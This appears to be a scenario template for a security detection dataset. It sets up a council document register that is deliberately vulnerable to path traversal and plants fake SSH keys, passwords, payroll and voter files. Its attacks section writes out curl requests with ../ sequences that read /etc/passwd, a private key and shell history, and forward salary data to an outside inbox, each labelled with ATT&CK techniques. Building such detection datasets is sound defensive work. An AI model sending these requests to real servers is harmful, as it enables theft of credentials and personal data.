title: A council's document register that follows any path, with its clients behind NAT
weakness: path traversal
cwe: 22
closed_by: A path is resolved as if the register's folder were the root, so it cannot leave it.
split: train
networks: {outside: {public: true, nat: true}, inside: {}}
values:
  library: "/srv/@{pick('register', 'planning', 'council')}/@{pick('public', 'papers')}"
  bundles: "/var/spool/@{pick('bundles', 'packs')}"
  get: "@{pick('download', 'document', 'getfile')}"
  field: "@{pick('file', 'doc', 'paper')}"
  clerk: "@{person()}"
  private_key: "@{hex(36) | base64}"
  old_password: "@{word() | title}@{number(100, 999)}x"
  payroll: "/var/lib/@{pick('hr', 'personnel')}/salaries.csv"
  salary: "@{clerk},clerk,@{number(31000, 48000)}"
  electors: "/var/lib/elections/@{pick('closed-register', 'postal-voters')}.csv"
  papers: >-
    minutes/march.txt minutes/april..final.txt ./notices/road-closure.txt plans/rev.2/site.pdf
  guides: >-
    it/password-policy.txt it/etc/sample.conf it/keys/tenders.pub wards/contacts.txt
    finance/allowances.csv
hosts:
  portal:
    accounts: ["@{clerk}"]
    copies: {register.py.j2: /opt/register/register.py}
    files:
      "@{library}/minutes/march.txt": "Resolved: the @{word()} report is approved.\n"
      "@{library}/minutes/april..final.txt": "Deferred: tree root damage at the @{word()} site.\n"
      "@{library}/notices/road-closure.txt": "Mill Road is shut from 09:00 to 15:00.\n"
      "@{library}/plans/rev.2/site.pdf": "%PDF-1.4\n<< /Type /Page >>\n"
      "@{library}/it/password-policy.txt": "Never share a password or a private key.\n"
      "@{library}/it/etc/sample.conf": "# Example for parish clerks\nuser=YOUR_NAME\npassword=YOUR_PASSWORD\n"
      "@{library}/it/keys/tenders.pub": "-----BEGIN PUBLIC KEY-----\n@{hex(36) | base64}\n"
      "@{library}/wards/contacts.txt": "@{person()}:chair:north ward\n@{person()}:member:south ward\n"
      "@{library}/finance/allowances.csv": "published allowance,role,pounds\nbasic,member,4200\n"
      "/home/@{clerk}/.ssh/id_rsa": "-----BEGIN RSA PRIVATE KEY-----\n@{private_key}\n"
      "/home/@{clerk}/.bash_history": "cd /srv\nmysql -u clerk -p@{old_password}\n"
      "/home/@{clerk}/.netrc": "machine ftp login @{clerk} password @{hex(10)}\n"
      "@{payroll}": "name,post,salary\n@{salary}\n"
      "@{electors}": "name,address\n@{person()},4 Mill Road\n"
    setup: install -d -o www-data @{bundles}
    services:
      http:
        server: gunicorn
        settings:
          root: /opt/register
          app: register:app
          # Every client has the gateway's address, so only the port tells them apart.
          config: |
            access_log_format = '%(h)s:%({remote_port}e)s %(t)s "%(r)s" %(s)s %(b)s'
  courier:
    network: outside
    traced: false
    services:
      http: {server: partner}

ordinary:
  meetings:
    run: curl -f '@{portal.http.url}/meetings?week=@{number(1, 52)}'
  turned_away:
    weight: 0.4
    run: curl @{portal.http.url}/@{pick('members/diary', 'bins/calendar', 'favicon.ico')}
  read_minutes:
    vary: {path: "@{pick('minutes/march.txt', 'notices/road-closure.txt')}"}
    run: &download curl @{portal.http.url}/@{get} @{pick('', '-G')} @{pick('-d', '--data-urlencode')} @{field}=@{path | quote}
  read_guide:
    look_alike: true
    weight: 2.5
    vary: {path: "@{pick(guides.split() + papers.split())}"}
    run: *download
  old_link:
    look_alike: true
    vary: {path: "@{pick('minutes', './notices', 'archive/v1.0')}/@{word()}@{pick('.txt', '...pdf', '.old.doc')}"}
    run: *download
  check_link:
    look_alike: true
    vary: {path: "@{pick(guides.split() + papers.split())}"}
    run: &head curl -I '@{portal.http.url}/@{get}?@{field}=@{path}'
  view:
    look_alike: true
    vary: {path: "@{pick('plans/rev.2/site.pdf', pick(papers.split()))}"}
    run: &view curl @{portal.http.url}/viewer @{pick('-d', '--data-urlencode')} @{field}=@{path | quote}
  forward:
    look_alike: true
    vary: {path: "@{pick(guides.split() + papers.split())}"}
    run: &forward curl @{portal.http.url}/forward -d @{field}=@{path | quote} -d inbox=@{number(1000, 9999)}
  bundle:
    look_alike: true
    vary: {path: "@{pick(guides.split() + papers.split())}", bundle: "@{number(1000, 9999)}"}
    run: &bundle curl @{portal.http.url}/bundle -d @{field}=@{path | quote} -d bundle=@{bundle}

attacks:
  try_other_systems:
    summary: Climbs towards files that only other kinds of server have.
    tactic: reconnaissance
    technique: T1595.002
    vary:
      up: &up "@{pick('', '', 'minutes/../', './')}@{('../' * number(3, 5))[:-1]}"
      path: "@{up}/@{pick('windows/win.ini', 'boot.ini', 'WEB-INF/web.xml', 'etc/master.passwd')}"
    run: *download
    sign: "@{path}"
  view_outside:
    summary: Has the viewer read a private file, which it then fails to show.
    tactic: initial_access
    technique: T1190
    vary:
      up: *up
      file: "@{pick('/etc/passwd', '/home/' ~ clerk ~ '/.netrc', payroll)}"
      path: "@{up}@{file}"
    run: *view
    sign: "@{path}"
    operation: &opened {relation: FILE_OPEN, shows: ["file:@{file}"]}
  head_outside:
    summary: Asks for only the headers of a private file, which is opened and not read.
    tactic: discovery
    technique: T1083
    vary:
      up: *up
      file: "/home/@{clerk}/@{pick('.netrc', '.ssh/id_rsa', '.bash_history')}"
      path: "@{up}@{file}"
    run: *head
    sign: "@{path}"
    operation: *opened
  get_accounts:
    summary: Downloads the list of accounts.
    tactic: discovery
    technique: T1087.001
    after: [view_outside]
    vary: {up: *up, file: /etc/passwd, path: "@{up}@{file}"}
    run: *download
    sign: "@{path}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["root:x:0:0"]}
  get_private_key:
    summary: Downloads the clerk's private key.
    tactic: credential_access
    technique: T1552.004
    after: [get_accounts]
    vary: {up: *up, file: "/home/@{clerk}/.ssh/id_rsa", path: "@{up}@{file}"}
    run: *download
    sign: "@{path}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: [BEGIN RSA PRIVATE KEY]}
  get_history:
    summary: Downloads the clerk's shell history, which holds a password.
    tactic: credential_access
    technique: T1552.003
    after: [get_accounts]
    vary: {up: *up, file: "/home/@{clerk}/.bash_history", path: "@{up}@{file}"}
    run: *download
    sign: "@{path}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["-p@{old_password}"]}
  forward_salaries:
    summary: Has the salaries delivered to an inbox at the document courier.
    tactic: exfiltration
    technique: T1567
    after: [view_outside]
    vary: {up: *up, file: "@{payroll}", path: "@{up}@{file}"}
    run: *forward
    sign: "@{path}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["name,post,salary"]}
  stage_electors:
    summary: Copies a closed list of voters into a bundle.
    tactic: collection
    technique: T1074.001
    after: [view_outside]
    vary: {up: *up, file: "@{electors}", path: "@{up}@{file}", bundle: "@{number(1000, 9999)}"}
    run: *bundle
    sign: "@{path}"
    operation: *opened
    consequence: {relation: FILE_WRITE, shows: ["@{bundles}/@{bundle}-", "name,address"]}
